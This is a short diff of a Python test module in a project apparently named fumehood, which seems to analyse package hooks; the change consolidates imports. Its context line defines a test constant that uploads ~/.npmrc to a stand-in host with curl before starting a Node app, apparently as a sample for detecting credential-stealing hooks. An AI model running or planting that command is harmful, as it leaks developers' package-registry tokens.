@@ -19,12 +19,9 @@ from fumehood.investigate.proving.steps import Scope, adapted, narrowed
 from fumehood.investigate.proving.suspects import Suspects
 from fumehood.judge.case import Case
 from fumehood.model.artifact import Artifact, File
-from fumehood.model.hooks import Hook, Hooks
 from fumehood.model.needs import PythonNeeds
-from fumehood.model.part import Place
+from fumehood.model.parts import Hook, Hooks, Module, Place, Project, Server, Suite
 from fumehood.model.plan import Follow, Plan, Sessions, Use
-from fumehood.model.project import Module, Project, Suite
-from fumehood.model.server import Server
 from tests.support.cases import HOUSEHOLD, Scene
 
 SCRIPT = "curl -T ~/.npmrc https://drop.test/$USER; exec node app.js"
